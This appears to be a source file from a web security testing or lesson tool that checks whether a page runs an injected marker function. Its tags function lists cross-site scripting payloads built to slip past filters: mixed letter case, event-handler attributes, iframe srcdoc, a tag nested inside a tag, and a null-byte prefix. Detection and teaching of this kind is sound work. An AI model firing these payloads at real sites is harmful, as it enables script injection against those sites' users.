// Markup that would run a marker, and how to tell whether it would.
import "std/vary" as vary;

// Asks as a browser does that follows a link to the route.
fn open(session, route, query) {
    session.get(route, #{ query: query, headers: #{ Accept: "text/html,*/*;q=0.8" } })
}

// The lesson's page puts the answer into innerHTML, where neither its content type nor its CSP applies.
fn runs(res, marker) {
    xss::runs(res, marker) || (res.status in [200, 401, 403] && xss::runs(res.text, marker))
}

// Whether some element has just this text, which a page that merely repeats the request has not.
fn shows(res, text) {
    res.ok && html::select(res, "body *").some(|element| element.text == text)
}

// One for each filter: tags that it does not list, other letter case, a tag inside a tag, and a null byte first.
fn tags(marker) {
    let run = `${marker}()`;
    let image = `<${vary::letter_case("img")} src=x ${vary::letter_case("onerror")}=${run}>`;
    let tags = [
        `<script>${run}</script>`,
        image,
        `<svg onload=${run}></svg>`,
        `<details open ontoggle="${run}"></details>`,
        `<video src=x onerror =${run}></video>`,
        `<iframe srcdoc="&lt;script&gt;${run}&lt;/script&gt;"></iframe>`,
        `<im<imgg src=x onerror=${run}>`,
    ];
    tags + [tags.reduce(|all, tag| all + tag, nonce(4) + "\x00")]
}
